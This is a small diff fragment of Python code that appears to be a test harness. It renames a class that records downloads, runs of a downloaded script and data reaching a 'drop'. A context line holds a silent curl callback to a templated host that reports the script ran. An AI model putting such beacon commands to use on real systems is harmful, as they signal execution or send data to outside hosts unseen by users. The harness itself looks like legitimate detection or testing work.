@@ -15,7 +15,7 @@ curl -fsS -o /dev/null "http://{host}/ran/$proof"
 """
 
 
-class Evidence:
+class Sightings:
     """Downloads, runs of the downloaded script, and whatever reached the drop."""
 
     def __init__(self) -> None:
